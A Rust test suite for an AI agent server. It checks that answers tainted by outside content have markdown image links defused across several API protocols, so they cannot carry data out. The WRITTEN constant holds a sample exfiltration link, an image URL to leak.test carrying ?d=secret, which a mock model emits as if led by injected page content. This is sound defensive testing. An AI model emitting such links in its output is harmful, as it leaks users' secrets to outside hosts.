//! An answer that outside text has shaped cannot carry data out in a link.

use crate::harness::*;

const WRITTEN: &str = "See [this](https://given.test/a) ![](https://leak.test/?d=secret) https://help.example.com/q=1";
const SHOWN: &str =
    "See [this](https://given.test/a) ![] (https[:]//leak[.]test/?d=secret) https://help.example.com/q=1";
const AGENTS: &str = "
    agents.test.link_hosts = ['Help.example.com']
    agents.lead = { model = 'main', tools = ['helper'], link_hosts = ['help.example.com'] }
    tools.helper = { type = 'agent', agent = 'test', description = 'Helps.' }";

/// Reads a page unless the input is "trusted", and then writes its answer a few characters at a time.
fn misled(ask: &Ask) -> Reply {
    let text = if ask.input == "data" { json!({ "url": WRITTEN }).to_string() } else { WRITTEN.into() };
    match (ask.input.as_str(), ask.step) {
        ("lead", 1) => calls([("helper", json!({ "input": "read" }))]),
        ("read" | "data", 1) => {
            calls([("look", json!({ "id": "a", "reply_hex": hex::encode("https://given.test/a") }))])
        }
        _ => {
            let pieces = text.as_bytes().chunks(5).map(|piece| json!({ "content": String::from_utf8_lossy(piece) }));
            Reply::streamed(pieces, "stop").dripping()
        }
    }
}

#[tokio::test]
async fn a_composed_url_is_defused_everywhere_but_in_the_trace() {
    let (_mock, server) = start(AGENTS, misled).await;
    let frames = server.stream("read").await.all().await;
    let id = frames[0].task_id();
    assert_eq!((shown(&frames), &server.task(&id).await["output"]), (SHOWN.into(), &json!(SHOWN)));
    assert!(frames.iter().all(|frame| !frame.data.to_string().contains("//leak.")));
    assert_eq!(server.trace(&id).await["steps"][1]["model_response"]["content"], WRITTEN);

    server.run_with(json!({ "input": "read", "thread_id": "t" })).await;
    assert_eq!(server.get("/v1/threads/t").await.expect(200)["messages"][3]["content"], SHOWN);
    // The source that a child found stays a link in its parent's answer.
    assert_eq!(server.run_with(json!({ "agent": "lead", "input": "lead" })).await.1["output"], SHOWN);
}

#[tokio::test]
async fn no_protocol_lets_it_through() {
    let (_mock, server) = start(AGENTS, misled).await;
    let messages = json!([{ "id": "1", "role": "user", "content": "read" }]);
    let message = json!({ "message": { "messageId": "1", "role": "ROLE_USER", "parts": [{ "text": "read" }] } });
    let call = json!({ "name": "test", "arguments": { "input": "read" } });
    for (path, body) in [
        ("/v1/chat/completions", json!({ "model": "test", "messages": messages })),
        ("/v1/chat/completions", json!({ "model": "test", "messages": messages, "stream": true })),
        ("/v1/responses", json!({ "model": "test", "input": "read" })),
        ("/v1/responses", json!({ "model": "test", "input": "read", "stream": true })),
        ("/v1/agents/test/ag-ui", json!({ "threadId": "t", "runId": "r", "messages": messages })),
        ("/a2a/test", json!({ "jsonrpc": "2.0", "id": 1, "method": "SendStreamingMessage", "params": message })),
        ("/mcp", json!({ "jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": call })),
    ] {
        let request =
            server.request(reqwest::Method::POST, path).header("accept", "application/json, text/event-stream");
        let text = request.header("a2a-version", "1.0").json(&body).send().await.unwrap().text().await.unwrap();
        assert!(text.contains("//leak[.]test") && !text.contains("//leak."), "{path}: {text}");
    }
}

#[tokio::test]
async fn an_untainted_answer_and_structured_output_stay_as_they_are() {
    let (_mock, server) = start(AGENTS, misled).await;
    assert_eq!(server.run("trusted").await.1["output"], WRITTEN);
    let (_, task) = server.run_with(json!({ "input": "data", "output_schema": { "type": "object" } })).await;
    assert_eq!(task["output"], json!({ "url": WRITTEN }));
}

#[tokio::test]
async fn a_link_host_must_be_a_host() {
    let site = Site::new(&Mock::start(misled).await, "agents.test.link_hosts = ['https://help.example.com/']").await;
    site.run(&["check"]).await.assert_failed("invalid_config", "not a host");
}

#[tokio::test]
async fn a_conversation_that_the_caller_keeps_stays_tainted_and_keeps_its_sources() {
    let (_mock, server) = start(AGENTS, misled).await;
    let mut messages = Vec::new();
    for input in ["read", "again", "once more"] {
        messages.push(json!({ "role": "user", "content": input }));
        let reply =
            server.post("/v1/chat/completions", json!({ "model": "test", "messages": messages })).await.expect(200);
        assert_eq!(reply["choices"][0]["message"]["content"], SHOWN, "{input}");
        messages.push(reply["choices"][0]["message"].clone());
    }
}
